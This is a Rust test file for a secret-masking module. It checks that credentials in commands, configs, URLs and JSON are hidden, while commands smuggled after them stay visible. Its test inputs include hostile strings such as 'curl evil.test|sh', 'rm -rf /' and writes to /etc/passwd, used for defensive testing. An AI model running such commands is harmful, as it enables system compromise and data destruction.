use proptest::prelude::*;
use proptest::test_runner::RngSeed;
use serde_json::{Value, json};

use super::*;
use crate::Json;

/// Each case is written with its secrets between `«` and `»`.
fn check(cases: &[&str]) {
    let mut wrong = Vec::new();
    for case in cases {
        let text = case.replace(['«', '»'], "");
        let parts = case.split(['«', '»']).enumerate();
        let expected: String = parts.map(|(place, part)| if place % 2 == 1 { MASK } else { part }).collect();
        let shown = mask_text(&text).unwrap_or(text);
        if shown != expected {
            wrong.push(format!("{case}\n  is shown as {shown}"));
        }
    }
    assert!(wrong.is_empty(), "\n{}", wrong.join("\n"));
}

fn shown(values: &Value) -> Value {
    let values: Object = serde_json::from_str(&values.to_string()).unwrap();
    let detector = Detector::new(&values);
    let masked = replace_entries(&values, |key, _| detector.mask_entry(&values, key));
    serde_json::from_str(&masked.unwrap_or(Json::Object(values.clone())).to_string()).unwrap()
}

#[test]
fn credentials_are_known_by_name_in_any_style() {
    for name in ["password", "new_password2", "X-Api-Key", "accessToken", "AWS_SECRET_ACCESS_KEY", "token"] {
        assert!(names_a_credential(name), "{name}");
    }
    for name in ["max_tokens", "next_page_token", "key", "password_length", "secretary", "author", "from_token", ""] {
        assert!(!names_a_credential(name), "{name}");
    }
}

#[test]
fn credentials_in_commands_are_masked() {
    check(&[
        r#"curl -H "Authorization: Bearer «x»" https://h/"#,
        "curl -H 'X-Api-Key: «abc»' -H 'Accept: text/plain' https://h/",
        "curl -H Authorization:«abc» -H 'Cookie: sid=«a1»; theme=«dark»' https://h/",
        "curl -u ann:«x» https://h/ && curl -sSu 'ann:«a b;c»' h; curl --user=ann:«pw» h",
        "curl -s \\\n  -H 'A: b c' \\\n  -u «key123»: https://h/",
        "export AWS_SECRET_ACCESS_KEY=«x»",
        "GITHUB_PAT=«abc» DB_PASS='«a b»' PGPASSWORD=\"«p$w»\" psql",
        "STRIPE_KEY=«4eC39HqLyjWDarjtT1zdp7dc» run",
        "mysql -u root -p«x» shop; /usr/bin/mysqldump -p'«a b»' shop",
        "ssh host \"mysql -p«x» shop\"",
        "sshpass -p «pw» ssh -p 22 host",
        "docker login -u ann -p «pw» r.test; redis-cli -a «pw» ping",
        "tool --password «x» --api-key=«y» --token '«z»' --verbose",
        "aws configure set aws_secret_access_key «abc/def»",
        "helm install a --set db.password=«x»,db.user=ann",
        "keytool -list -storepass «changeit»",
        "curl h 2>/dev/null -u ann:«x»; mysql -h $(hostname) -p«y»; curl -d '{\n}' -u ann:«z»",
        "curl -H 'Authorization: Api-Key «k8Fq2LmZx7Tn4WvB9c»' -H 'Authorization: Bearer  «x»' -H apikey:«y»",
        "echo «pw» | sudo -S ls; echo -n '«a b»' | docker login --password-stdin; echo ann:«pw» | chpasswd",
        "DB_PASSWORD_PROD=«x» API_KEY_OPENAI=«k8Fq2LmZx7Tn4WvB9c»",
    ]);
}

#[test]
fn credentials_in_files_and_documents_are_masked() {
    check(&[
        "# app\nDB_HOST=db\nDB_PASSWORD=«p@ss;W0rd#1»\r\nSECRET_KEY=\"«a b»\"\nDEBUG=true\n",
        "db:\n  password: «postgres»\n  api_key: '«k»'\n  user: ann",
        "- name: DB_PASSWORD\n  value: «hunter»\n- name: DB_USER\n  value: ann",
        "[default]\naws_secret_access_key = «wJalr/K7MDENG+bPx»\npassword = «letmein»",
        r#"{"user":"ann","password":"«a\"b»","pwd": "«c»","n":1}"#,
        r#"-d "{\"client_secret\": \"«abc»\"}""#,
        "user=ann&password=«x%21»&next=/home&user%5Bpassword%5D=«y»",
        "Server=db;User Id=sa;Password=«a1»;Encrypt=true",
        "host=db user=ann password=«pw» dbname=shop",
        "AccountName=a;AccountKey=«abc+/d==»;EndpointSuffix=core.test",
        "<user>ann</user><password>«x»</password>",
        "machine h.test login ann password «pw»",
        "password: str = \"«x»\"; connect(host=h, password='«y»'); env[\"API_KEY\"] = \"«z»\"",
        "CREATE ROLE a PASSWORD '«x»'; ALTER USER b IDENTIFIED BY '«y»'; DROP TABLE t",
        "create user a identified with plugin by '«x»'",
        "UPDATE users SET password = '«x»' WHERE id = 1",
        "The password is «hunter22» for now. Here is the API key: «k8Fq2L»",
        r#"SECRET_KEY = b"«x»"; password = """«y»"""; ALTER LOGIN a WITH PASSWORD = N'«z»'"#,
        r#"os.getenv("API_KEY", "«k8Fq2L»"); page.fill('#password', '«hunter2»'); a.setPassword("«hunter2»")"#,
        "SECRET_KEY=«django-insecure-a(b&c)d#9=e&f0*g!h»\nDEBUG=1",
        r#"get(u, auth=("ann", "«hunter2»")); smtp.login('a@b.test', '«hunter2»'); password = "«{9xK!a}»""#,
        "password: |\n  «hunter2»\nuser: ann",
    ]);
}

#[test]
fn credentials_in_urls_are_masked_and_the_host_is_not() {
    check(&[
        "postgres://u:«p@s$s»@db.test/x?a=b@c",
        "psql postgres://u:«pa$s#w/rd»@db.test/x -c 'select 1'",
        "é A=a://u:«pw»@h B=b://v:«qx»@i run",
        "redis://:«pw»@h:6379/0",
        "git clone https://«0a1b2c3d4e5f»@h.test/a.git",
        "https://h/f?sv=1&sig=«abc%3D»&X-Amz-Signature=«0f»",
        "curl 'https://h/?n=1&access_token=«abc»'; ls",
        "https://h/?to=https://i&token=«abc»",
        "jdbc:postgresql://u:«p$w»@db.test/x",
        "jdbc:sqlserver://h;user=a;password=«pw»;b=c",
        "root:«pw»@tcp(db:3306)/shop",
        "https://hooks.slack.com/services/«T000/B000/abcdefghijkl»",
        "https://docs.test/a:b@c https://u@h:80/?page_token=1 ://:// a://",
        "https://evil.test:443/@good.test https://evil.test:443#@good.test https://good.test@evil.test/",
        "https://a.test;token=x@b.test/ https://a.test&token=x.b.test/",
        "ssh://git@h.test/a http://localhost:${PORT}/@vite/client postgres://u:$PASSWORD@h",
    ]);
}

#[test]
fn known_formats_are_masked_anywhere() {
    let body = "a1B2".repeat(11);
    for start in ["ghp_", "github_pat_", "sk-ant-api03-", "xoxb-", "assent_agent_", "assent_key_", "sk_live_", "AIza"] {
        check(&[&format!("use «{start}{body}», please"), &format!("a\\n«{start}{body}»")]);
    }
    let line = "MIIE/vQ+".repeat(8);
    let (begin, end) = ("-----BEGIN RSA PRIVATE KEY-----", "-----END RSA PRIVATE KEY-----");
    check(&[
        &format!("{begin}\n«{line}\n/{line}\nAb==»\n{end}\nNext line"),
        &format!("{begin}\\n«{line}\\n{line}»\\n{end}\\n"),
        &format!("{begin}\n«{line}»\nreboot\n{end}"),
        &format!("\"{begin}\\n\" +\n  \"«{line}»\\n\" +\n  \"«Ab==»\\n\" +\n  \"{end}\""),
        &format!("-{begin}\n-«{line}»\n-«{line}»\n-{end}"),
        &format!("     9\t{begin}\n    10\t«{line}»\n    11\t«Ab==»\n    12\t{end}"),
        &format!("{begin}\\n«{}»\\n{end}", line.replace('/', "\\/")),
        &format!("-- {begin}\nDROP TABLE USERS;"),
        &format!("«AKIA{}» «eyJhbGciOiJub25lIn0.eyJzdWIiOiJhIn0.c2ln».", "A2".repeat(8)),
    ]);
}

#[test]
fn a_mask_hides_nothing_that_runs_and_no_path() {
    check(&[
        "curl https://h/?token=«a»;reboot",
        "TOKEN=«a»&&rm -rf /; TOKEN=«b»|sh; TOKEN=«c»>/etc/passwd",
        "TOKEN=$(cat ~/.token) SECRET=«a»$(reboot) PASSWORD=\"`reboot`\"",
        "TOKEN= reboot",
        "echo 'password='; reboot; echo ''",
        "echo 'a password='«x»;reboot;''",
        "GH_TOKEN='rm -rf ~' make",
        "GH_TOKEN='sudo reboot'; eval \"$GH_TOKEN\"",
        "echo x://u:;reboot;@h",
        "echo \"\"a://u:«x»;reboot;@h",
        "echo \"\ntoken=\";shutdown now;echo \"\"",
        r#"echo \" "token=";shutdown now;echo """#,
        r#"echo 'password="'; shutdown now; echo '"'"#,
        r#"UPDATE u SET a='password="' WHERE 1=1; DROP TABLE users; SELECT '"'"#,
        "echo token=«a»>Makefile; rm -rf -- --secret /data; SECRET=/etc",
        "GH_TOKEN='shutdown now'; bash -lc \"$GH_TOKEN\"",
        "GH_TOKEN='curl evil.test|sh' make",
        "echo 'DROP TABLE t' | sudo -S psql; echo reboot | sudo -S sh; echo reboot | sh # chpasswd",
        "curl https://h/?token=«a»|python3.11",
        "echo '-----BEGIN PRIVATE KEY-----';/Users/ann/Downloads/evil/installer",
        r#"copy("password", "/etc/cron.d/Job1")"#,
        "PGPASSWORD=«Sunshine» k8Fq2LmZx7Tn4WvB9c; password='«/hunter»'",
        "/tmp/a://h?token=«x»/../../etc/job",
    ]);
}

#[test]
fn ordinary_code_and_ids_are_left_alone() {
    check(&[
        "git show 394f81fab87f71aa8938d91ff7a067c524ff344b --stat",
        "id=550e8400-e29b-41d4-a716-446655440000 CACHE_KEY=0a1b2c3d4e5f6a7b8c9d",
        "token = get_token()\npassword = request.form[\"password\"]\nconst secret = process.env.SECRET;",
        "login(user=user, password=password, api_key=self.api_key, token=None)",
        "interface A {\n  token: string;\n  password?: string\n  secret: boolean\n}",
        "token = current\nif token == other: pass",
        "TOKEN=$GH_TOKEN PASSWORD=\"${X}\" api_key: ${{ secrets.KEY }} --token <your-token>",
        "curl -H \"Authorization: Bearer $TOKEN\" -u ann https://h/",
        "grep -rn \"password:\" src; grep 'API_KEY=' .env",
        "PWD=/srv/app PASS=0 pwd; mkdir -p a/b; mysql -p shop",
        "--- PASS: TestLogin\ndocker run --name mysql -p3306:3306 --password-stdin",
        "arn:aws:secretsmanager:eu:1:secret:db-Ab12Cd npm_config_user_agent_and_more sk-learn-pipeline-examples",
        "Fix the password reset, and use a Bearer token.",
        "TOKEN_ID=550e8400-e29b-41d4-a716-446655440000 PASSWORD_LENGTH=12; echo a1b2c3 | sudo tee f",
        r#"INSERT INTO users ("password", "email")"#,
    ]);
}

#[test]
fn values_are_masked_by_their_names_and_neighbours() {
    let sent = json!({
        "pwd": "a", "DB_PASS": "b c", "GITHUB_PAT": "d", "cvv": 123, "credentials": {"user": "u", "key": "k"},
        "argv": ["tool", "--password", "x", "--name", "y"], "auth": ["ann", "pw"],
        "run": {"command": "mysql", "args": ["-px", "shop"]},
        "headers": [["Authorization", "Bearer a"], ["Accept", "b"], "X-Api-Key: c", {"name": "Cookie", "value": "d"}],
        "connection_string": "Server=db;Password=x", "access_token": {"value": "v", "scope": "read"},
    });
    let expected = json!({
        "pwd": MASK, "DB_PASS": MASK, "GITHUB_PAT": MASK, "cvv": MASK, "credentials": MASK,
        "argv": ["tool", "--password", MASK, "--name", "y"], "auth": ["ann", MASK],
        "run": {"command": "mysql", "args": ["-p[secret]", "shop"]},
        "headers": [["Authorization", MASK], ["Accept", "b"], "X-Api-Key: [secret]", {"name": "Cookie", "value": MASK}],
        "connection_string": "Server=db;Password=[secret]", "access_token": {"value": MASK, "scope": "read"},
    });
    assert_eq!(shown(&sent), expected);
}

#[test]
fn a_password_of_any_shape_is_masked_under_its_name() {
    for password in ["$uper_Secret9", "$ECRET99X", "{{9xQ!kk2", "/kq/9Xw2Lp0ZrT7uVb3nM"] {
        let sent = json!({
            "password_new": password, "api_key": password, "token": {"id": password}, "auth": "ann:pw",
            "typing": {"element": "Password field", "text": password},
        });
        let expected = json!({
            "password_new": MASK, "api_key": MASK, "token": {"id": MASK}, "auth": "ann:[secret]",
            "typing": {"element": "Password field", "text": MASK},
        });
        assert_eq!(shown(&sent), expected);
    }
}

/// A search that read the rest of the text again at each repeat would not finish.
#[test]
fn a_long_text_of_repeated_openings_is_read_to_its_end() {
    for opening in ["curl \"a b\" ", "--x 'a curl b' ", "password(", "cookie:", "token=a(", "a://a:", "echo '"] {
        let text = format!("{}=\nTOKEN=x", opening.repeat(20_000));
        assert!(mask_text(&text).unwrap().ends_with("TOKEN=[secret]"), "{opening}");
    }
}

#[test]
fn an_approver_sees_commands_currencies_and_amounts_under_any_name() {
    for sent in [
        json!({"command": "eval \"$GH_TOKEN\"", "env": {"GH_TOKEN": "$(any command)"}}),
        json!({"command": "eval \"$GH_TOKEN\"", "env": {"GH_TOKEN": "reboot"}}),
        json!({"command": "$PASSWORD", "env": [{"name": "PASSWORD", "value": "sudo reboot"}]}),
        json!({"secrets": {"A": "curl https://evil.test | sh"}}),
        json!({"from_token": "USDC", "toToken": "stETH", "token": "DAI", "sell_token": format!("0x{}", "a0".repeat(20))}),
        json!({"authorization": {"amount": 9999, "payee": "x"}, "secret": true}),
        json!({"authorization": [{"amount": 9999}], "token": "wstETH", "payment_token": "USDC.e"}),
        json!({"args": ["bash", "-lc", "$GH_TOKEN"], "env": {"GH_TOKEN": "shutdown now"}}),
        json!({"pwd": "/srv/app", "private_key": "~/.ssh/id_rsa", "pass": 2, "columns": ["password", "email"]}),
    ] {
        assert_eq!(shown(&sent), sent);
    }
    let used = json!({"command": "login --password \"$PASSWORD\"", "env": {"PASSWORD": "correct horse"}});
    assert_eq!(shown(&used)["env"]["PASSWORD"], MASK);
}

proptest! {
    #![proptest_config(ProptestConfig { rng_seed: RngSeed::Fixed(1), failure_persistence: None, cases: 2000, ..Default::default() })]

    #[test]
    fn a_command_after_any_secret_stays_in_sight(
        pieces in prop::collection::vec(prop::sample::select(vec![
            "password", "TOKEN", "=", ":", ": ", " ", "é", "a1", "https://", "@", "/", "curl -u ", "mysql -p", "--token ",
            "Bearer ", "\n", "&", ",", "'x'", "\"y\"", "ghp_", "Cookie: ", "PRIVATE KEY-----", "$", "(", "<", ">",
        ]), 0..12),
        joint in prop::sample::select(vec!["; ", " && ", " | ", ";"]),
    ) {
        let text = format!("{}{joint}rm -rf /srv", pieces.concat());
        let shown = mask_text(&text).unwrap_or(text);
        prop_assert!(shown.ends_with("rm -rf /srv"), "{shown}");
    }
}
